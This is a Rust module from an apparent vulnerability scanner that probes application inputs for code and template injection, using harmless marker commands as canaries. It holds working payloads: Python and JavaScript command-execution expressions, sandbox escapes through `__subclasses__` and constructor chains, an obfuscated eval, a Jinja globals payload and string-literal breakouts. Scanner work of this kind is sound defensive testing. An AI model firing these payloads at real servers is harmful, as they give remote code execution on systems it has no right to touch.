//! Input that Python, JavaScript or a template engine evaluates.

use assay_arguments::Slot;

use super::{
    prober::{Prober, Shown},
    trace::Traced,
};
use crate::{
    attempt::{Attempt, Standing},
    check,
    role::Role,
    sign::Sign,
    words::{holds, is_one_of},
    world::World,
};

/// Expressions that run `CMD`. After the first of each language come those that get out of the
/// usual makeshift sandboxes.
const PYTHON: &[(&str, &str)] = &[
    ("python", "__import__('os').system('CMD')"),
    (
        "python-without-builtins",
        "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0]\
         .__init__.__globals__['system']('CMD')",
    ),
    ("python-spelled-out", "eval('_'*2+'imp'+'ort'+'_'*2+'(\"o'+'s\").sys'+'tem(\"CMD\")')"),
];
const JAVASCRIPT: &[(&str, &str)] = &[
    (
        "javascript",
        "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process'))(process).execSync('CMD')",
    ),
    ("javascript-require", "require('child_process').execSync('CMD')"),
    ("javascript-import", "import('child_process').then(m=>m.execSync('CMD'),e=>0).catch(e=>0)"),
    (
        "javascript-context-escape",
        "(p=>(p.getBuiltinModule||p.mainModule.require)('child_process'))\
         (this.constructor.constructor('return process')()).execSync('CMD')",
    ),
];
/// Ways out of a string literal in generated source.
const LITERALS: &[(&str, &str)] =
    &[("single-quote", "'+str(EXPR)+'"), ("double-quote", "\"+str(EXPR)+\"")];
/// The marks around an expression in each family of template engines.
const TEMPLATES: &[(&str, &str)] = &[("{{", "}}"), ("${", "}"), ("<%=", "%>"), ("#{", "}")];
const JINJA: &str = "cycler.__init__.__globals__.os.system('CMD')";
const SYNTAX_ERRORS: &str = "syntaxerror|unterminated string|eol while scanning|unexpected token";

fn languages(world: &World) -> Vec<&'static [(&'static str, &'static str)]> {
    let (python, javascript) = world.languages();
    [(PYTHON, python), (JAVASCRIPT, javascript)]
        .into_iter()
        .filter(|(_, may)| *may)
        .map(|(forms, _)| forms)
        .collect()
}

/// The probe for an expression. Where there is no marker, it computes a word instead.
fn shot(prober: &Prober, technique: &'static str, expression: &str) -> (String, Attempt) {
    let token = prober.token();
    let (command, sign) = match &prober.world.layout.marker {
        Some(marker) => (format!("{marker} {token}"), Sign::Marker { token }),
        None => (format!("printf {token}%s 42"), Sign::Text { text: format!("{token}42") }),
    };
    let mut code = expression.replace("CMD", &command);
    if matches!(sign, Sign::Text { .. }) {
        code = code.replace(&format!("system('{command}')"), &format!("popen('{command}').read()"));
    }
    (code, Attempt::new(check::CODE, technique, sign))
}

/// For an input that is code, or was seen to be taken for it. Returns whether code ran.
pub fn probe(prober: &mut Prober, traced: &Traced) -> bool {
    let (slot, entry) = (traced.slot, prober.entry);
    let is_declared = entry.runs_code() && traced.role == Role::Code;
    let mut standing = match () {
        () if is_declared && !entry.limits_execution() => Standing::Declared,
        () if is_declared => Standing::Limited,
        () => Standing::Unguarded,
    };
    if traced.sinks.script.as_deref().is_some_and(|name| !is_one_of(name, "python|node")) {
        return !is_declared && foreign_script(prober, slot);
    }
    // A server may hand code to an interpreter for another language than its own.
    let is_open = is_declared || traced.sinks.script.is_some();
    let families = if is_open { vec![PYTHON, JAVASCRIPT] } else { languages(prober.world) };
    for round in 0..JAVASCRIPT.len() {
        let mut was_refused = false;
        for (technique, expression) in families.iter().filter_map(|forms| forms.get(round)) {
            let (code, attempt) = shot(prober, technique, expression);
            let (ran, trial) = prober.fire(slot, code, &attempt.standing(standing));
            if ran {
                return true;
            }
            was_refused |= trial.call.is_refusal();
        }
        if was_refused {
            standing = Standing::Limited;
        }
    }
    !is_declared && out_of_literal(prober, slot, &families)
}

fn out_of_literal(prober: &mut Prober, slot: &Slot, families: &[&[(&'static str, &str)]]) -> bool {
    for forms in families {
        for (technique, literal) in LITERALS {
            let literal = if forms[0].0 == "python" {
                literal.to_string()
            } else {
                literal.replace("str", "")
            };
            let (code, attempt) = shot(prober, technique, &literal.replace("EXPR", forms[0].1));
            if prober.fire(slot, code, &attempt).0 {
                return true;
            }
        }
    }
    false
}

/// AppleScript and PowerShell cannot run here, so all that shows is a quote left unescaped.
fn foreign_script(prober: &mut Prober, slot: &Slot) -> bool {
    let text = format!("{}\"{}", prober.token(), prober.token());
    let attempt =
        Attempt::new(check::CODE, "unescaped-quote", Sign::Unescaped { text: text.clone() });
    prober.fire(slot, text, &attempt.cause("script")).0
}

/// An evaluator inside the server leaves no trace, so each input gets the plainest probe.
pub fn blind(prober: &mut Prober, slots: &[&Slot]) {
    for forms in languages(prober.world) {
        let shots = slots.iter().map(|slot| {
            let (code, attempt) = shot(prober, forms[0].0, forms[0].1);
            (*slot, code, attempt)
        });
        let results = prober.volley(shots.collect());
        for (slot, (ran, trial)) in slots.iter().zip(results) {
            if !ran && is_syntax_error(&trial.call.gist) && prober.fell_short(&trial) {
                out_of_literal(prober, slot, &[forms]);
            }
        }
    }
}

pub fn is_syntax_error(gist: &str) -> bool {
    (holds(gist, SYNTAX_ERRORS) || gist.contains("invalid syntax")) && !gist.contains("json")
}

/// After a quote gave a syntax error.
pub fn after_quote(prober: &mut Prober, slot: &Slot) {
    out_of_literal(prober, slot, &languages(prober.world));
}

/// Looks for arithmetic in each family's marks, and then for a way to run code.
pub fn templates(prober: &mut Prober, slots: &[&Slot]) {
    let product = |index: usize, family: usize| (7919 + index, 1009 + family);
    let values = slots.iter().enumerate().map(|(index, slot)| {
        let marks =
            TEMPLATES.iter().chain(&[("{", "}")]).enumerate().map(|(family, (open, close))| {
                let (a, b) = product(index, family);
                format!("{open}{a}*{b}{close}")
            });
        (*slot, marks.collect::<Vec<_>>().join(" "))
    });
    let attempt = |index, family| {
        let (a, b) = product(index, family);
        Attempt::new(check::CODE, "template", Sign::Text { text: (a * b).to_string() })
            .standing(Standing::Minor)
    };
    let computed = |prober: &Prober, index, trial: &_| {
        (0..=TEMPLATES.len())
            .find(|family| prober.shown(&attempt(index, *family), trial) != Shown::Nothing)
    };
    let trials = prober.sweep(&values.collect::<Vec<_>>(), &|prober, index, trial| {
        computed(prober, index, trial).is_some()
    });
    for (index, (slot, trial)) in slots.iter().zip(&trials).enumerate() {
        let family = computed(prober, index, trial);
        prober.file(Some(slot), &attempt(index, family.unwrap_or(0)), trial);
        if let Some(family) = family {
            run_in_template(prober, slot, TEMPLATES.get(family).unwrap_or(&("{", "}")));
        }
    }
}

fn run_in_template(prober: &mut Prober, slot: &Slot, (open, close): &(&str, &str)) {
    let through_constructor = format!("range.constructor(\"return {}\")()", JAVASCRIPT[0].1);
    let own = if *open == "{{" { vec![JINJA, &through_constructor] } else { Vec::new() };
    for expression in own.into_iter().chain(languages(prober.world).iter().map(|forms| forms[0].1))
    {
        let (code, attempt) =
            shot(prober, "template-code", &format!("{open} {expression} {close}"));
        if prober.fire(slot, code, &attempt).0 {
            return;
        }
    }
}
